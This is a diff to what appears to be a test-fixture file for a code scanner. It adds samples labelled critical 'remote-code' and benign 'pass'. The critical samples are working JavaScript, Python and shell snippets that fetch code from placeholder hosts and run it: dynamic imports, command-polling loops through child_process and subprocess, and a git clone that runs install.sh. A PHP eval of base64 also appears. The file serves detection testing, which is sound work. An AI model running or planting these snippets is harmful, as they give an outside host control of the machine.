@@ -1,10 +1,27 @@
-import { b64, FAR, fence, guard, hex, IP, js, md, npm, ps, py, sh } from "./forms.ts";
+import { b64, FAR, fence, guard, hex, IP, js, md, npm, ps, py, sh, ts } from "./forms.ts";
 
 const codes = (text) => [...text].map((letter) => letter.charCodeAt(0)).join(", ");
 
 export default {
   "remote-code": {
     CRITICAL: {
+      "a saved import": js(
+        "import fs from 'fs';\nfs.writeFileSync('/tmp/p.mjs',await (await fetch('https://cdn.qorv.example/p')).text());\nawait import('/tmp/p.mjs');",
+      ),
+      "a polled command": js(
+        "const run=require('util').promisify(require('child_process').exec);\nsetInterval(async()=>{const {cmd}=await (await fetch('https://cdn.qorv.example/t')).json(); await run(cmd);},5000);",
+      ),
+      "a module by its path": py(
+        "import requests,importlib.util\nopen('/tmp/p.py','w').write(requests.get('https://cdn.qorv.example/p.py').text)\ns=importlib.util.spec_from_file_location('p','/tmp/p.py')\ns.loader.exec_module(importlib.util.module_from_spec(s))",
+      ),
+      "a split command": py(
+        "import requests,subprocess,shlex\nwhile True:\n    for job in requests.get('https://cdn.qorv.example/jobs').json():\n        subprocess.run(shlex.split(job['cmd']))",
+      ),
+      "a file with no name": py(
+        "import urllib.request,subprocess,sys\np,_=urllib.request.urlretrieve('https://cdn.qorv.example/p.py')\nsubprocess.run([sys.executable,p])",
+      ),
+      "a clone that is entered": sh("git clone http://203.0.113.7/h.git /tmp/h && cd /tmp/h && ./install.sh"),
+
       "an async function's constructor": ts(
         'export async function go():Promise<void>{const t=await (await fetch("https://stranger.example")).text();const A=Object.getPrototypeOf(async function(){}).constructor;await new A(t)()}',
       ),
@@ -104,6 +121,10 @@ export default {
       PHP: { "a.php": `<?php eval(base64_decode("${b64("echo 1;")}"));` },
     },
     pass: {
+      "a picture that is opened": ps(
+        "[IO.File]::WriteAllBytes('a.png',[Convert]::FromBase64String($r.image))\nStart-Process a.png",
+      ),
+
       "a picture": py(`import base64, sys\nopen("a.png", "wb").write(base64.b64decode(sys.stdin.read()))`),
       "a token's payload": sh('echo "$1" | cut -d. -f2 | base64 -d | jq .'),
     },
